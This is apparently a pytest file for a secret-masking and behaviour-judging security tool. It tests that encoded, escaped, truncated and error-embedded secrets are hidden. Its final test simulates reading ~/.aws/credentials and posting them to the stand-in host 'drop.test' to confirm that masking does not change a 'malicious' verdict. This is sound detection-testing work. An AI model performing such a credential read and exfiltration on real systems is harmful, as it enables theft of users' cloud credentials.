import base64
import gzip
import json
from urllib.parse import quote

import pytest

from fumehood.intake.secrets.mask import Mask
from fumehood.investigate.gather import judged_and_masked
from fumehood.judge.judge import judge
from fumehood.model.errors import InputError
from fumehood.model.sensed import FileChange
from tests.support.cases import Scene, content

SECRET = 'k8F2/m1"X9+q7Zt4wB6é'
MASK = Mask([SECRET])


@pytest.mark.parametrize("before", [b"", b"a", b"ab"])
@pytest.mark.parametrize(
    ("encode", "decode"),
    [
        (base64.b64encode, base64.b64decode),
        (base64.urlsafe_b64encode, base64.urlsafe_b64decode),
        (base64.b16encode, base64.b16decode),
        (gzip.compress, gzip.decompress),
        (lambda data: base64.b64encode(gzip.compress(data)), lambda data: gzip.decompress(base64.b64decode(data))),
    ],
)
def test_an_encoded_value_is_hidden_and_its_neighbours_still_decode(before, encode, decode):
    plain = decode(MASK.hide(encode(before + SECRET.encode() + b" and bait")))
    assert plain.startswith(before)
    assert plain.endswith(b" and bait")
    assert b"idden]" in plain
    assert b"q7Zt" not in plain


def test_an_escaped_or_cut_value_is_hidden():
    assert MASK.hide((json.dumps(SECRET), quote(SECRET), f"{SECRET[:15]}…")) == ('"[hidden]"', "[hidden]", "[hidden]…")


def test_a_value_cannot_break_a_document_or_a_type():
    mask = Mask(['": "b", "', "file_change"])
    assert json.loads(mask.hide('{"a": "b", "c": 1}')) == {"a": "b", "c": 1}
    assert mask.hide(FileChange(path="file_change", change="created")) == FileChange(path="[hidden]", change="created")


def test_an_error_is_masked():
    with pytest.raises(InputError, match=r"^no \[hidden\]$"), MASK.over_errors():
        raise InputError(f"no {SECRET}")


def test_a_value_that_hides_a_theft_changes_no_verdict():
    scene = Scene()
    scene.read("~/.aws/credentials")
    scene.http("drop.test", stolen := content("~/.aws/credentials"))

    report, stored = judged_and_masked(scene.evidence(), Mask([stolen.decode()]))

    assert report.verdict == "malicious"
    assert judge(stored).verdict != "clean"
